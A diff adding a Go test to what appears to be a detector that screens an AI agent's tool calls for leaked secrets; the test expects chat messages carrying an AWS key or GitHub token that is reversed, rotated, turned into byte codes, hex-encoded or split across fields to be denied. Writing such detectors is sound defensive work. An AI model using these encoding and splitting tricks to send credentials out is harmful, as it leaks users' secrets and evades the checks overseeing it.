@@ -67,6 +67,17 @@ func TestRespelledSecrets(t *testing.T) {
 	}
 }
 
+func TestSecretEncodedAndThenCut(t *testing.T) {
+	fields := func(s string) string {
+		return call("post_message", `{"b":"`+s[len(s)/2:]+`","channel":"general-chatter","a":"`+s[:len(s)/2]+`"}`)
+	}
+	codes := func(s string) string { return strings.Trim(fmt.Sprint([]byte(rotated(s))), "[]") + "." }
+	expect(t, "", map[string][]string{
+		"deny":  {fields(backwards(awsID + awsID)), fields(strings.ReplaceAll(codes(awsID), " ", ",")), chat(hex.EncodeToString([]byte(github[:20])))},
+		"allow": {fields("the first of two plain sentences, and here the other")},
+	})
+}
+
 func TestTokenSentInPieces(t *testing.T) {
 	fetch := func(session, piece string) string {
 		return `{"kind":"tool_call","session":"` + session + `","tool":"fetch","arguments":{"url":"https://a.example/p?n=1&v=` + piece + `"}}`
